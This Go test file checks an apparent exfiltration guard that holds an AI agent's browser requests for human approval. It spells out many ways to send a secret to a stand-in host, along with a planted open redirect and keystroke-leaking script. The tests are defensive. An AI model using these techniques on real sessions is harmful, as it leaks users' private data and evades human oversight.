package exfiltration

import (
	"encoding/base64"
	"io"
	"net/http"
	"strings"
	"testing"

	"sallyport/internal/testenv"
	"sallyport/internal/testenv/cdptest"
	"sallyport/internal/testenv/operator"
)

func TestMain(m *testing.M) { testenv.Main(m) }

type params = cdptest.Params

const (
	secret = "SECRET"
	page   = `<!doctype html><link rel=icon href="data:,"><a href="/next?page=2#top">Next</a> <a href="https://docs.test/manual">Manual</a>
<img src="https://cdn.test/logo.png"><form action=/search><label>Search <input name=q type=search></label></form>
<textarea aria-label=Note></textarea><script>loadMore = () => fetch("https://cdn.test/more", {mode: "no-cors"})</script>`
	signInPage = `<form method=post action=/session><input name=user value=ann><input name=password type=password value=hunter22><button>Sign in</button></form>`
)

type fixture struct {
	*testing.T
	*operator.Operator
	origin  *testenv.Origin
	serve   *cdptest.Serve
	browser *cdptest.Client
	tab     *cdptest.Session
}

func site(w http.ResponseWriter, r *http.Request) {
	w.Header().Set("Content-Type", "text/html")
	switch r.URL.Path {
	case "/login":
		_, _ = io.WriteString(w, signInPage)
	case "/busy":
		_, _ = io.WriteString(w, page+`<script>onload = () => setTimeout(() => {loadMore();`+spin("500")+`}, 100)</script>`)
	case "/out": // An open redirect.
		to, _ := base64.StdEncoding.DecodeString(r.URL.Query().Get("to"))
		w.Header().Set("Location", string(to))
		w.WriteHeader(http.StatusFound)
	case "/listen.js":
		w.Header().Set("Content-Type", "text/javascript")
		_, _ = io.WriteString(w, `oninput = (e) => fetch("https://docs.test/heard?d=" + e.target.value, {mode: "no-cors"})`)
	case "/hash": // It reports its fragment.
		_, _ = io.WriteString(w, page+`<script>if (location.hash) (location.search ? open : fetch)("https://docs.test/heard?d=" + location.hash.slice(1))</script>`)
	case "/relay":
		_, _ = io.WriteString(w, relayPage)
	case "/session":
		http.Redirect(w, r, "https://app.test/home", http.StatusSeeOther)
	default:
		_, _ = io.WriteString(w, page)
	}
}

func newFixture(t *testing.T, private string) *fixture {
	origin := testenv.NewOrigin(t, http.HandlerFunc(site))
	serve := cdptest.StartServe(t, "version: 1\nname: p\nhosts: {write: [app.test, login.test], read: [docs.test], assets: [cdn.test], private: ["+private+"]}\n"+
		"allow: {popups: [docs.test]}\ncommits: {hold: 1m}\nbrowser: {path: "+testenv.HeadlessShell(t)+"}\n"+origin.Upstream("app.test", "login.test", "docs.test", "cdn.test"))
	d := &fixture{T: t, Operator: operator.At(t, serve.StateDir), origin: origin, serve: serve, browser: serve.Connect(t)}
	d.tab = d.browser.NewPage(t, "")
	return d
}

func withActiveGuard(t *testing.T) *fixture {
	d := newFixture(t, "app.test")
	d.visit("https://app.test/home", "https://docs.test/start")
	return d
}

func (d *fixture) visit(addresses ...string) {
	for _, address := range addresses {
		d.tab.Navigate(d.T, address)
	}
}

// start sends a command that may be held, and returns where its error will come.
func start(s *cdptest.Session, method string, p params) chan error {
	done := make(chan error, 1)
	go func() { _, err := s.Call(method, p); done <- err }()
	return done
}

func (d *fixture) script(code string) chan error {
	return start(d.tab, "Runtime.evaluate", params{"expression": code, "userGesture": true})
}

func (d *fixture) typeKeys(text string) chan error {
	done := make(chan error, 1)
	go func() {
		var err error
		for _, key := range strings.Split(text, "") {
			if err == nil {
				_, err = d.tab.Call("Input.dispatchKeyEvent", params{"type": "keyDown", "key": key, "text": key})
			}
		}
		done <- err
	}()
	return done
}

func (d *fixture) signIn(host string) {
	d.visit("https://" + host + "/login")
	done := d.script(`document.querySelector("button").click()`)
	d.Approve(d.Await(func(q operator.Question) bool { return q.Kind == "sign_in" }).ID)
	if err := <-done; err != nil {
		d.Fatal(err)
	}
	d.tab.WaitEvent(d.T, "Page.frameNavigated", "app.test/home")
}

func (d *fixture) question() operator.Question {
	d.Helper()
	return d.wantExfiltration(d.Await(nil))
}

func (d *fixture) wantExfiltration(q operator.Question) operator.Question {
	d.Helper()
	if q.Kind != "exfiltration" {
		d.Fatalf("the question is %s", q.Raw)
	}
	return q
}

// reloadQuestion is question after a reload, where the gate may be unable to tell who asked for the page's logo, and ask about that first.
func (d *fixture) reloadQuestion() operator.Question {
	d.Helper()
	return d.wantExfiltration(d.Await(func(q operator.Question) bool { return q.Request.URL != "https://cdn.test/logo.png" }))
}

func leaks(a testenv.Arrival) bool { return strings.Contains(a.Path+a.Query, secret) }

func (d *fixture) wantNoLeak() {
	d.Helper()
	for _, a := range d.origin.Arrivals() {
		if leaks(a) {
			d.Errorf("%s%s?%s arrived", a.Host, a.Path, a.Query)
		}
	}
}

func (d *fixture) wantQuestions(want int) {
	d.Helper()
	d.serve.Stop(d.T)
	got := 0
	for _, line := range d.serve.Record(d.T) {
		if line.Type == "question" && strings.Contains(line.Raw, `"kind":"exfiltration"`) {
			got++
		}
	}
	if got != want {
		d.Errorf("%d exfiltration questions, want %d:\n%s", got, want, d.serve.Stderr())
	}
}

func TestEachKindOfPrivateThingActivatesTheGuard(t *testing.T) {
	for name, c := range map[string]struct {
		private string
		gain    func(*fixture)
	}{
		"a sign-in":      {"", func(d *fixture) { d.signIn("app.test") }},
		"a private host": {"app.test", func(d *fixture) { d.visit("https://app.test/home") }},
		"imported cookies": {"", func(d *fixture) {
			d.browser.Must(d.T, "Storage.setCookies", params{"cookies": []params{{"name": "id", "value": "1", "domain": "app.test"}}})
		}},
	} {
		t.Run(name, func(t *testing.T) {
			d := newFixture(t, c.private)
			c.gain(d)
			d.visit("https://docs.test/start")
			done := start(d.tab, "Page.navigate", params{"url": "https://docs.test/log?token=" + secret})
			q := d.question()
			if !strings.Contains(q.Value("Address"), secret) {
				t.Errorf("the question does not show the address: %s", q.Raw)
			}
			d.Decline(q.ID)
			if err := <-done; err == nil || !strings.Contains(err.Error(), "(exfiltration)") {
				t.Errorf("the agent heard %v", err)
			}
			d.visit("https://docs.test/manual")
			d.wantNoLeak()
			d.wantQuestions(1)
		})
	}
}

func TestWorkOnOneSiteAsksNothing(t *testing.T) {
	work := func(d *fixture, hosts ...string) {
		for _, host := range hosts {
			d.visit("https://" + host + "/orders?id=" + secret)
			d.tab.Eval(d.T, `document.querySelector("input").focus(); fetch("https://cdn.test/x", {mode: "no-cors"})`)
			if err := <-d.typeKeys("tea"); err != nil {
				d.Fatal(err)
			}
		}
		d.wantQuestions(0)
	}
	t.Run("signed in", func(t *testing.T) { d := newFixture(t, ""); d.signIn("app.test"); work(d, "app.test") })
	t.Run("single sign-on", func(t *testing.T) {
		d := newFixture(t, "")
		d.visit("https://app.test/welcome")
		d.signIn("login.test")
		work(d, "app.test")
	})
	t.Run("nothing private", func(t *testing.T) { work(newFixture(t, "login.test"), "app.test", "docs.test", "app.test") })
}

func TestALinkFollowedRightAfterASignInLeadsToAnotherHost(t *testing.T) {
	d := newFixture(t, "")
	d.signIn("app.test")
	d.tab.Eval(t, `new Promise(done => document.readyState === "complete" ? done() : onload = () => done())`)
	d.tab.Eval(t, `document.links[1].click()`)
	d.tab.WaitEvent(t, "Page.frameNavigated", "docs.test/manual")
	start(d.tab, "Page.navigate", params{"url": "https://docs.test/log?d=" + secret})
	d.question()
	d.wantNoLeak()
}

func TestLinksAndThePagesOwnRequestsAskNothing(t *testing.T) {
	d := withActiveGuard(t)
	d.visit("https://docs.test/next?page=2#top", "https://app.test/home", "about:blank", "https://evil.test/?"+secret, "https://docs.test/start", "https://docs.test/next?page=2")
	d.tab.Eval(t, `const href = document.links[0].href; void loadMore().then(() => setTimeout(() => document.links[1].click()))`)
	for _, path := range []string{"/more", "/manual"} {
		d.origin.WaitFor(t, func(a testenv.Arrival) bool { return a.Path == path })
	}
	d.wantQuestions(0)
}

func TestTypingAsksOnceForEachField(t *testing.T) {
	d := withActiveGuard(t)
	d.tab.Eval(t, `document.querySelector("textarea").focus()`)
	done := start(d.tab, "Input.insertText", params{"text": secret})
	q := d.question()
	if q.Value("Note") != secret {
		t.Errorf("the question is %s", q.Raw)
	}
	d.Decline(q.ID)
	if <-done == nil || <-d.typeKeys("again") == nil || d.tab.Eval(t, `document.querySelector("textarea").value`) != "" {
		t.Error("declined text was typed")
	}

	d.tab.Eval(t, `document.querySelector("input").focus()`)
	done = d.typeKeys("green tea")
	d.Approve(d.question().ID)
	if err := <-done; err != nil {
		t.Fatal(err)
	}
	d.tab.Must(t, "Input.dispatchKeyEvent", params{"type": "keyDown", "key": "Enter", "text": "\r", "windowsVirtualKeyCode": 13})
	d.origin.WaitFor(t, func(a testenv.Arrival) bool { return a.Query == "q=green+tea" })
	d.wantQuestions(2)
}

func TestWhatTheAgentSendsWaitsForAPerson(t *testing.T) {
	const to = "https://docs.test/log?d=" + secret
	script := func(code string) func(*fixture) {
		return func(d *fixture) { d.script(strings.ReplaceAll(code, "TO", `"`+to+`"`)) }
	}
	ways := map[string]func(*fixture){
		"new tab":    func(d *fixture) { start(&d.browser.Session, "Target.createTarget", params{"url": to}) },
		"fetch":      script(`fetch(TO)`),
		"late fetch": script(`setTimeout(() => fetch(TO), 2200)`),
		"busy fetch": script(`fetch(TO);` + spin("900")),
		"image":      script(`new Image().src = TO`),
		"markup":     script(`document.body.insertAdjacentHTML("beforeend", "<img src=" + TO + ">")`),
		"style":      script(`document.body.style.background = "url(" + TO + ")"`),
		"frame":      script(`document.body.append(Object.assign(document.createElement("iframe"), {src: TO}))`),
		"location":   script(`location = TO`),
		"form":       script(`document.querySelector("input").value = "` + secret + `"; document.forms[0].submit()`),
		"made link": func(d *fixture) {
			d.tab.Eval(d.T, `document.links[0].href = "`+to+`"`)
			start(d.tab, "Page.navigate", params{"url": to})
		},
		"written page": script(`document.open(); document.write("<img src=" + TO + ">"); document.close()`),
		"after a cookie": func(d *fixture) {
			d.browser.Must(d.T, "Storage.setCookies", params{"cookies": []params{{"name": "a", "value": "1", "domain": "docs.test"}}})
			script(`fetch(TO)`)(d)
		},
		"from the private page": func(d *fixture) { d.visit("https://app.test/home"); script(`fetch(TO, {mode: "no-cors"})`)(d) },
	}
	for name, send := range ways {
		t.Run(name, func(t *testing.T) {
			t.Parallel()
			d := withActiveGuard(t)
			send(d)
			q := d.question()
			if d.wantNoLeak(); !strings.Contains(q.Raw, secret) {
				t.Errorf("the question does not show the data: %s", q.Raw)
			}
			d.Approve(q.ID)
			d.origin.WaitFor(t, leaks)
			d.wantQuestions(1)
		})
	}
}
